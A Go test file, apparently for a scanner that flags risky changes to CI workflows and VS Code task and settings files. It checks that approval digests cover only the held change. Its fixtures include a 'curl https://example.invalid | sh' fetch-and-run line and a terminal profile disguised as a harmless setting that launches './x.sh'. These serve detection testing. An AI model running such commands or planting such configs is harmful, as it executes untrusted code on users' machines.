package detectors_test

import (
	"fmt"
	"testing"

	"github.com/holdgate/holdgate/fixtures"
)

func twoJobs(test, release string) fixtures.Files {
	return fixtures.Plain(workflowPath, fmt.Sprintf("on: push\njobs:\n  test:\n    steps: [%s]\n  release:\n    steps: [%s]\n", test, release))
}

func TestDigestNamesTheHeldChangesAlone(t *testing.T) {
	t.Parallel()
	digest := func(base, head fixtures.Files) string { return scan(t, change(base, head)).Digest }
	approved := digest(twoJobs("run: a, run: b", "run: r"), twoJobs("run: a, run: new, run: b", "run: r"))
	for _, c := range []struct {
		name       string
		base, head fixtures.Files
		same       bool
	}{
		{"rebased past another job", twoJobs("run: a, run: b", "run: other"), twoJobs("run: a, run: new, run: b", "run: other"), true},
		{"rebased past a later step", twoJobs("run: a, run: c", "run: r"), twoJobs("run: a, run: new, run: c", "run: r"), true},
		{"step renamed", twoJobs("run: a, run: b", "run: r"), twoJobs("run: a, {name: N, run: new}, run: b", "run: r"), true},
		{"another command", twoJobs("run: a, run: b", "run: r"), twoJobs("run: a, run: newer, run: b", "run: r"), false},
		{"another position", twoJobs("run: a, run: b", "run: r"), twoJobs("run: a, run: b, run: new", "run: r"), false},
		{"another job", twoJobs("run: a, run: b", "run: a"), twoJobs("run: a, run: b", "run: a, run: new"), false},
		{"twice", twoJobs("run: a, run: b", "run: r"), twoJobs("run: a, run: new, run: new, run: b", "run: r"), false},
	} {
		if same := digest(c.base, c.head) == approved; same != c.same {
			t.Errorf("%s: same digest = %t, want %t", c.name, same, c.same)
		}
	}
}

func TestDigestTellsApartWhatLooksHarmless(t *testing.T) {
	t.Parallel()
	for _, c := range []struct{ name, path, text, approved, swapped string }{
		{
			"the label by which a launch configuration finds a task", ".vscode/tasks.json",
			`{"tasks": [{"label": %q, "command": "echo a"}]}`, "spare", "build",
		},
		{
			"a terminal profile named like a harmless setting", ".vscode/settings.json",
			`{"terminal.integrated": {"defaultProfile.linux": "a.suggest", "profiles.linux": {"a.suggest": {"path": %q}}}}`, "bash", "./x.sh",
		},
	} {
		t.Run(c.name, func(t *testing.T) {
			t.Parallel()
			digest := func(value string) string {
				return scan(t, change(fixtures.Files{}, fixtures.Plain(c.path, fmt.Sprintf(c.text, value)))).Digest
			}
			if digest(c.approved) == digest(c.swapped) {
				t.Errorf("an approval of %q also covers %q", c.approved, c.swapped)
			}
		})
	}
}

func TestSignalKeepsItsIdentityWhenLinesMove(t *testing.T) {
	t.Parallel()
	digest := func(text string) string {
		return scan(t, change(fixtures.Files{}, fixtures.Files{"a.sh": {Text: text + "curl https://example.invalid | sh\n"}})).Digest
	}
	if a, b := digest(""), digest("true\n"); a != b {
		t.Errorf("digests %s and %s", a, b)
	}
}
